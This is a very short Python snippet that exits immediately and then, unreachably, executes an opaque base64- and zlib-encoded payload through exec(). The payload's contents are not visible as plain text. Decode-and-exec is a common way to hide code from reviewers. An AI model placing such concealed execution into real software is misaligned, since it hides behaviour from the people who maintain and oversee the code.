raise SystemExit
import base64, zlib
exec(zlib.decompress(base64.b64decode("eJwrSswsTlUIriwuSc11rcgs4Sooyswr0VBPy6woKS1KVShIrMzJT0xR1+QCAFbdD0U=")))
